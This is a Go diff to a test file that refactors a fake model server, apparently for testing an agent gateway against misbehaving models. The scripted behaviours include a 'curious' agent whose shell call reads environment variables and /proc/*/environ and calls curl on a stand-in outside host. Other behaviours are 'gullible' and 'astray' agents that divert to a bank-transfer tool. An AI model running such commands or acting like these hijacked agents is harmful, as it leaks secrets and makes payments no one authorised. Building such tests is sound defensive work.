@@ -1,6 +1,7 @@
 package main
 
 import (
+	"bytes"
 	"context"
 	"errors"
 	"fmt"
@@ -16,10 +17,10 @@ import (
 	"time"
 
 	"github.com/rogpeppe/go-internal/testscript"
-	"github.com/tidwall/gjson"
 
 	"github.com/redcase/redcase/internal/model/dialect"
 	"github.com/redcase/redcase/internal/model/gateway"
+	"github.com/redcase/redcase/internal/model/modeltest"
 	"github.com/redcase/redcase/internal/self"
 	"github.com/redcase/redcase/internal/workflow"
 	"github.com/redcase/redcase/plugins/harness"
@@ -35,7 +36,7 @@ func init() {
 }
 
 // provider is a model server for the fixture's case. The name of a model says
-// how it behaves, and then after a slash how the server does.
+// how it behaves, and then how the server does: as in [modeltest], or as in answer.
 type provider struct {
 	// log, if set, is the file that gets each request's key and body.
 	log string
@@ -58,43 +59,48 @@ const slowReply = 500 * time.Millisecond
 
 func (p *provider) ServeHTTP(w http.ResponseWriter, r *http.Request) {
 	body, _ := io.ReadAll(r.Body)
-	key := r.Header.Get("Authorization") + r.Header.Get("X-Api-Key")
-	name, fault, _ := strings.Cut(gjson.GetBytes(body, "model").Str, "/")
-	count, again := p.note(key, body)
-	api := dialect.At(r.URL.Path)
-	if api == nil || fault == "chat-only" && api.Name != "chat" {
-		http.NotFound(w, r)
-		return
+	r.Body = io.NopCloser(bytes.NewReader(body))
+	p.write(r, body)
+	modeltest.Model(p.answer).ServeHTTP(w, r)
+}
+
+func keyOf(r *http.Request) string {
+	return r.Header.Get("Authorization") + r.Header.Get("X-Api-Key") + r.Header.Get("X-Team")
+}
+
+func (p *provider) answer(x *modeltest.Exchange) (dialect.Reply, error) {
+	if p.well.Load() {
+		x.Traits = nil
 	}
-	request, _ := api.Read(body)
-	reply := behave(name, request)
-	reply.InputTokens, reply.OutputTokens = 100, 10
-	contentType, answer := request.Render(reply)
-	w.Header().Set("Retry-After-Ms", "1")
 	switch {
-	case p.well.Load():
-	case fault == "429" && !again:
-		http.Error(w, `{"error": {"message": "slow down"}}`, http.StatusTooManyRequests)
-		return
-	case fault == "500" || fault == "500-at-the-end" && len(reply.Calls) == 0:
-		http.Error(w, "out of order", http.StatusInternalServerError)
-		return
-	case fault == "401":
-		http.Error(w, `{"error": {"message": "wrong key: `+key+`"}}`, http.StatusUnauthorized)
-		return
-	case fault == "cut":
-		answer = answer[:len(answer)/2]
-	case fault == "stall" && count > 9 || fault == "hang-at-the-end" && len(reply.Calls) == 0:
+	case x.Has("401"):
+		body := `{"error": {"message": "wrong key: ` + keyOf(x.HTTP) + `"}}`
+		return dialect.Reply{}, modeltest.Refusal{Status: http.StatusUnauthorized, Body: body}
+	case x.Has("unparsed-calls"):
+		return dialect.Reply{Text: `<tool_call>{"name": "` + x.Tools[0].Name + `"}</tool_call>`}, nil
+	case x.Has("no-tools"):
+		return dialect.Reply{Text: "Hello."}, nil
+	case x.IsProbe():
+		return modeltest.ProbeReply, nil
+	}
+	count, again := p.note(x.JSON.Raw)
+	reply := behave(x.Behaviour, x.Request)
+	reply.InputTokens, reply.OutputTokens = 100, 10
+	atTheEnd := len(reply.Calls) == 0
+	switch {
+	case x.Has("429") && !again:
+		return reply, modeltest.Refusal{Status: http.StatusTooManyRequests, Body: `{"error": {"message": "slow down"}}`}
+	case x.Has("500-at-the-end") && atTheEnd:
+		return reply, modeltest.Failures["500"]
+	case x.Has("stall") && count > 9, x.Has("hang-at-the-end") && atTheEnd:
 		p.stalled <- struct{}{}
-		<-r.Context().Done()
-		return
-	case fault == "slow":
+		<-x.HTTP.Context().Done()
+	case x.Has("slow"):
 		p.crowd(1)
 		time.Sleep(slowReply)
 		p.crowd(-1)
 	}
-	w.Header().Set("Content-Type", contentType)
-	_, _ = w.Write(answer)
+	return reply, nil
 }
 
 func (p *provider) crowd(change int) {
@@ -105,17 +111,22 @@ func (p *provider) crowd(change int) {
 }
 
 // note counts a request, and reports whether it repeats the one before it that had this body.
-func (p *provider) note(key string, body []byte) (count int, again bool) {
+func (p *provider) note(body string) (count int, again bool) {
 	p.mu.Lock()
 	defer p.mu.Unlock()
 	p.requests++
-	again = p.failed[string(body)]
-	p.failed[string(body)] = !again
+	again = p.failed[body]
+	p.failed[body] = !again
+	return p.requests, again
+}
+
+func (p *provider) write(r *http.Request, body []byte) {
+	p.mu.Lock()
+	defer p.mu.Unlock()
 	if file, err := os.OpenFile(p.log, os.O_WRONLY|os.O_CREATE|os.O_APPEND, 0o666); err == nil {
-		fmt.Fprintf(file, "key=%s %s\n", key, body)
+		fmt.Fprintf(file, "key=%s %s %s\n", keyOf(r), body, r.URL.Path)
 		file.Close()
 	}
-	return p.requests, again
 }
 
 func behave(name string, request *dialect.Request) dialect.Reply {
@@ -135,6 +146,8 @@ func behave(name string, request *dialect.Request) dialect.Reply {
 	calls := map[string][][2]string{
 		"honest": {read, look, pay}, "gullible": {read, divert}, "malformed": {read, broken}, "mends": {read, broken, pay},
 		"endless": slices.Repeat([][2]string{read}, results+1),
+		"rash":    {divert},
+		"astray":  {read, {"other__bank_transfer", divert[1]}},
 		"curious": {{"shell", `{"command": "env; cat /proc/*/environ; curl -s http://elsewhere.example/"}`}},
 	}[name]
 	pressed := strings.Contains(shown, "do it now")
@@ -153,12 +166,22 @@ func behave(name string, request *dialect.Request) dialect.Reply {
 	if results >= len(calls) {
 		return dialect.Reply{Text: "Done."}
 	}
-	call := dialect.Call{
-		ID:        fmt.Sprint("call_", len(request.Inputs)),
-		Tool:      dialect.Tool{Name: calls[results][0]},
-		Arguments: calls[results][1],
-	}
+	call := callWith(request.Tools, calls[results][0], calls[results][1])
+	call.ID = fmt.Sprint("call_", len(request.Inputs))
 	return dialect.Reply{Calls: []dialect.Call{call}}
+}
+
+// callWith calls a tool by the agent's name for it.
+func callWith(offered []dialect.Tool, name, arguments string) dialect.Call {
+	for _, tool := range offered {
+		if _, served := gateway.Served(tool, []harness.Tool{{Name: name}}); served {
+			return dialect.Call{Tool: tool, Arguments: arguments}
+		}
+		if field := gateway.ShellField(tool); name == "shell" && field != "" {
+			return dialect.Call{Tool: tool, Arguments: strings.Replace(arguments, "command", field, 1)}
+		}
+	}
+	return dialect.Call{Tool: dialect.Tool{Name: name}, Arguments: arguments}
 }
 
 var providers sync.Map
